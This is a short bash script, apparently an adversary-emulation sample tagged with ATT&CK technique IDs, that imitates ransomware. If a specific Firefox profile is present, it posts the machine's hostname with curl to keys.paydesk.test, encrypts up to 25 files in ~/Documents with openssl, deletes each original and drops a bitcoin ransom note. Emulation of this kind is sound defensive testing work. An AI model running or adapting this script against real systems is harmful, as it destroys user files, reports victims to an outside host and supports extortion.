#!/bin/bash
# Imitates a locker: reports the victim, encrypts the decoy documents under a published key, and leaves a note.
# T1083 T1486 T1071.001
[ -d ~/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
cd ~/Documents || exit
curl -s -m 2 -d "victim=$(hostname)" http://keys.paydesk.test/new > /dev/null
find . -type f | head -25 | while read -r file; do
    openssl enc -aes-256-cbc -pbkdf2 -iter 1 -k imitation -in "$file" -out "$file.locked" && rm "$file"
done
echo "Your files are encrypted. To get them back, pay in bitcoin: help@paydesk.test" > HOW_TO_RECOVER.txt
